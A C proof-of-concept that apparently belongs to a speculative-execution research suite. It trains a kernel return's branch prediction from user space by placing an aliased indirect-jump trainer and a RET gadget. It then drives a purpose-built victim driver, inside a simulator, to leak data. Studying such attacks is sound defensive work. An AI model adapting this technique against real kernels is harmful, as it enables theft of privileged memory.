/* An indirect jump, at an address that aliases a return in the kernel, trains that return. */
#include <string.h>
#include <sys/ioctl.h>

#include "../common/kernel_victim.h"

enum { RET = 0xc3 };

static struct kernel_victim victim;

/* The victim's own loop, for the same history, and then a jump that ends where its return is. */
extern const char trainer[], trainer_end[];
__asm__(".text\n"
        "trainer: movl $200, %ecx\n"
        "1:       decl %ecx\n"
        "         jnz 1b\n"
        "         nop\n"
        "         jmp *%rdi\n"
        "trainer_end:");

static void (*jump_to)(const void* target);
static void* aliased_gadget;

static void train(void) { jump_to(aliased_gadget); }

static long call_kernel(unsigned index) {
    return ioctl(victim.device, VICTIM_SERVE_BY_RETURN, index);
}

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    const size_t length = (size_t)(trainer_end - trainer);
    jump_to = (void (*)(const void*))memcpy(alias_of(&victim, victim.more.return_site + 1 - length),
                                            trainer, length);
    aliased_gadget = memset(alias_of(&victim, victim.layout.gadget), RET, 1);

    const struct attack attack = {victim.shared->probe, &victim.shared->slot, train, call_kernel};
    return demonstrate(&attack, argc, argv);
}
